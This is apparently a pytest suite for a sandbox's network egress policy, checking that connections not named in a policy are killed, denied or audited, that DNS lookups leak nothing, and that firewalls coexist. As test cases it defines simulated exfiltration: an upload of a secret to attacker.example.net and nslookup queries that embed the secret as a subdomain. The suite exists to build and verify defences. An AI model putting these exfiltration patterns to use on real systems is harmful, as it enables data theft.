# SPDX-License-Identifier: Apache-2.0
"""Nothing leaves unless the policy names its destination, as the far side sees it."""

import pytest

from background import service
from bench import network
from rig.agent import KILLED
from rig.egress_cases import (
    ATTACKER,
    CASES,
    CURL,
    FETCH,
    FILES,
    FIREWALLS,
    SECRET,
    allow,
    send,
    upload,
)
from rig.internet import ECHO, GREETING, HOST, HOST6, LARGE, RESOLVER, WEB, WEB6

LEAK = upload("https://attacker.example.net")


@pytest.mark.parametrize(
    "case",
    [pytest.param(c, marks=pytest.mark.case("egress", c.title, peer=c.peer)) for c in CASES],
    ids=str,
)
def test_killed_and_its_twin_allowed(agent, runtime, internet, case):
    case.check_killed(agent, internet)
    internet.forget()
    case.check_allowed(agent, internet)


@pytest.mark.parametrize(("flag", "origin", "host"), [("-4", WEB, HOST), ("-6", WEB6, HOST6)])
def test_an_allowed_fetch_is_translated_and_logged(
    run, runtime, internet, events, flag, origin, host
):
    run(allow(FILES), "sh", "-c", f"{CURL} {flag} -O https://files.example.com/large").check()

    seen = internet.seen()
    assert {packet.source for packet in seen.packets_to(origin)} == {host}
    assert any(origin in event["addresses"] for event in events("dns"))
    opened, closed = events("connection")
    assert (opened["state"], closed["state"]) == ("open", "closed")
    assert (closed["name"], closed["address"], closed["port"]) == ("files.example.com", origin, 443)
    assert closed["bytes_sent"] == seen.count_to(origin, 443)
    assert closed["bytes_received"] > len(LARGE)


def test_the_filter_drops_no_honest_packet(agent, internet):
    """In a run of quick handshakes, one flow's packets meet in the filter from two CPUs."""
    client, _ = network.start_load_server(agent, internet)
    script = f"echo replay 2000 | {client} {network.NAME} {network.NAME} >&2"
    script += "; grep ^Tcp: /proc/net/snmp"

    names, values = agent.run(network.POLICY, "sh", "-ec", script).check().stdout.splitlines()
    counters = dict(zip(names.split(), values.split(), strict=True))
    assert counters["RetransSegs"] == "0", counters


@pytest.mark.case("egress", "A policy with no `egress` section")
def test_with_no_egress_section_there_is_no_network(run, runtime, internet):
    assert run("", "sh", "-c", FETCH).status == KILLED
    assert internet.seen().packets == []


@pytest.mark.case("write-back", "A kill ends every process and writes nothing back")
def test_a_kill_ends_every_process_and_writes_nothing_back(
    run, runtime, internet, machine, workspace
):
    script = f"echo work >result; ({send(ECHO, 9000)}) & sleep 600"

    assert run(allow(FILES), "sh", "-c", script).status == KILLED
    assert machine.sh("ls", workspace) == "ca.pem\n"


def test_a_lookup_leaks_nothing_and_kills_nobody(run, runtime, internet, events):
    lookups = f"""
        for type in A AAAA TXT MX; do
            busybox nslookup -type=$type {SECRET}.attacker.example.net
            busybox nslookup -type=$type {SECRET}.files.example.com
        done
        getent ahostsv4 FiLeS.example.com
    """
    assert WEB in run(allow(FILES), "sh", "-c", lookups).check().stdout

    seen = internet.seen()
    assert set(seen.queries) == {"files.example.com"}
    assert SECRET.encode() not in seen.bytes_to(RESOLVER)
    assert f"{SECRET}.attacker.example.net" in {event["name"] for event in events("dns")}


@pytest.mark.case("dns", "A query to another resolver")
def test_another_resolver_is_a_destination_like_any_other(run, runtime, internet):
    lookup = ("busybox", "nslookup", "-timeout=60", "-type=A", "attacker.example.net", RESOLVER)

    assert run(allow(FILES), *lookup).status == KILLED
    assert internet.seen().packets == []

    run(allow(f"cidr: {RESOLVER}/32, ports: [53], protocol: udp"), *lookup).check()
    assert internet.seen().queries == ["attacker.example.net"]


def test_an_address_that_was_never_resolved_is_not_allowed(run, internet):
    run(allow(FILES), "sh", "-c", FETCH).check()
    internet.forget()

    assert run(allow(FILES), "sh", "-c", f"{FETCH} --connect-to ::{WEB}").status == KILLED
    assert internet.seen().packets == []


@pytest.mark.case("honest", "A request to an ignored name fails, and kills nothing")
def test_an_ignored_name_fails_and_kills_nobody(run, runtime, internet):
    policy = allow(FILES) + "  ignore: [attacker.example.net]\n"

    assert run(policy, "sh", "-c", f"{LEAK}; echo $?; {FETCH}").check().stdout == f"6\n{GREETING}"
    assert set(internet.seen().queries) == {"files.example.com"}


@pytest.mark.parametrize("options", ["", "--connect-to ::files.example.com"], ids=["name", "hello"])
def test_deny_fails_the_attempt_and_the_work_goes_on(run, runtime, internet, events, options):
    script = f"{LEAK} {options} || {FETCH}"

    assert run(allow(FILES, on_violation="deny"), "sh", "-c", script).check().stdout == GREETING
    assert b"attacker" not in internet.seen().bytes_to(WEB, WEB6, RESOLVER)
    assert {event["verdict"] for event in events("connection")} == {"deny", "allow"}
    assert events("kill") == []


def test_audit_passes_the_attempt_and_logs_it(run, runtime, internet, events):
    run(allow(FILES, on_violation="audit"), "sh", "-c", LEAK).check()

    assert [request.body for request in internet.seen().requests] == [SECRET]
    audited = [event for event in events("connection") if event["verdict"] == "audit"]
    assert {event["name"] for event in audited} == {"attacker.example.net"}


@pytest.mark.parametrize(
    ("script", "attempt"),
    [(LEAK, "attacker.example.net"), (send(ECHO, 9000), f"{ECHO}")],
    ids=["name", "address"],
)
@pytest.mark.case(
    "egress", "A kill names the attempt, the rule and a fix that works", peer="silent-denial"
)
def test_the_message_names_attempt_and_rule_and_its_fix_works(
    run, runtime, internet, events, script, attempt
):
    message = run(allow(FILES), "sh", "-c", script).stderr

    [kill] = events("kill")
    assert attempt in kill["attempt"]
    assert "egress" in kill["rule"]
    assert all(kill[part] in message for part in ("attempt", "rule", "suggestion"))
    fix = kill["suggestion"].partition(" - ")[2].strip("{}")
    run(allow(FILES, fix), "sh", "-c", script).check()


@pytest.mark.case("honest", "A dev server on the sandbox's own loopback", peer="dev-server")
def test_a_server_on_the_sandboxs_own_loopback_works(run, runtime, machine, workspace):
    machine.write(workspace / "index.html", GREETING)
    script = "busybox httpd -p 8000 && curl -sS http://localhost:8000/"

    assert run("", "sh", "-c", script).check().stdout == GREETING


@pytest.fixture(params=FIREWALLS)
def firewall(request, machine):
    """The rules of a firewall that drops by default, in the rig's own network namespace."""
    machine.sh(FIREWALLS[request.param])
    yield machine.sh("nft --stateless list ruleset")
    machine.sh("nft flush ruleset")


def test_beside_a_default_drop_firewall(firewall, agent, machine, internet):
    both = f"{FETCH} -4 && {FETCH} -6"

    assert agent.run(allow(FILES), "sh", "-c", both).check().stdout == GREETING * 2
    assert agent.run(allow(ATTACKER), "sh", "-c", both).status == KILLED
    agent.stop()
    assert machine.sh("nft --stateless list ruleset") == firewall


def test_a_filter_that_cannot_see_offloaded_checksums_says_so(agent, run, events):
    """Without this pin, a sandbox starts as on a kernel that refuses tracepoint programs."""
    with service(agent, "version: 1\nspare_slots: 0\n"):
        assert run("", "true").check().stderr == ""
        [pin] = agent.state_dir.glob("bpf/*/latch_module_call")
        pin.unlink()
        said = run(allow(on_violation="audit"), "true").check().stderr

    whole, weaker = (
        m["limitation"] for e in events("start") for m in e["mechanisms"] if m["rule"] == "egress"
    )
    assert (whole, weaker in said) == ("", True)
    assert "audit mode" in weaker
    assert "changed after the check" in weaker
